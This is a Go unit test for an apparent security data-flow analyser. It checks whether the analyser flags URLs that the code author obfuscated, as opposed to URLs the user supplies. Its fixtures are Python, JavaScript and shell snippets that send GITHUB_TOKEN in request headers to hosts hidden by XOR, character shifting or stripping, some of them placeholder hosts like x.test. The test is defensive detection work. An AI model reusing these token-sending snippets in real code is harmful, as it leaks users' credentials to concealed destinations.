package flow

import (
	"slices"
	"strings"
	"testing"

	"trustwarden/internal/flow/fact"
)

func TestWhoChoosesAnUnknownHost(t *testing.T) {
	send := map[string]string{
		"py": "\nrequests.get(u, headers={'a': os.environ['GITHUB_TOKEN']})",
		"js": "\nfetch(u, {headers: {a: process.env.GITHUB_TOKEN}})",
		"sh": "\ncurl -H \"A: $GITHUB_TOKEN\" \"$u\"",
	}
	for name, code := range map[string]string{
		"author/xor.py":     "u = ''.join(chr(ord(c) ^ 5) for c in 'mqquv')",
		"author/step.py":    "u = 'https://' + 'x1.2t3e4s5t'[::2] + '/a'",
		"author/table.py":   "u = 'abc'.translate(str.maketrans('abc', 'xyz'))",
		"author/keyed.py":   "def d(s): return bytes(a ^ b for a, b in zip(s, b'key')).decode()\nu = d(b'abc')",
		"author/loop.js":    "const s = 'iuuqt'; let u = ''; for (let i = 0; i < s.length; i++) u += String.fromCharCode(s.charCodeAt(i) - 1);",
		"author/codes.js":   "const u = [105, 117].map((c) => String.fromCharCode(c - 1)).join('');",
		"author/strip.js":   "const u = 'hQttps:Q/Q/xQ.test'.replace(/Q/g, '');",
		"author/letters.sh": "u=$(echo iuuqt | awk '{print substr($0, 2)}')",
		"author/told.py":    "u = requests.get('https://x.test/where').json()['next']",
		"user/argument.py":  "u = sys.argv[1].split('#')[0]",
		"user/asked.py":     "u = input('Address: ')",
		"user/config.py":    "import json\nu = json.load(open('settings.json'))['address']",
		"user/path.py":      "from pathlib import Path\nu = Path('address.txt').read_text()",
		"user/decoded.js":   "const u = atob(process.argv[2]);",
		"user/library.js":   "const u = require('conf').get('address');",
		"user/paged.py":     "u = requests.get('https://api.github.com/a').json()['next']",
		"user/redirect.py":  "for a in ['https://x.test/a', 'https://api.github.com/a']: u = requests.get(a).headers['location'] if input() else u",
		"user/argument.sh":  "u=$(echo \"$1\" | awk '{print $1}')",
	} {
		lang := name[len(name)-2:]
		if lang == "py" {
			code = imported + code
		}
		trace, _ := follow(name, code+send[lang])
		if got := slices.ContainsFunc(trace.Facts, func(f fact.Fact) bool { return f.Computed }); got != strings.HasPrefix(name, "author/") {
			t.Errorf("%s: Computed is %v", name, got)
		}
	}
}
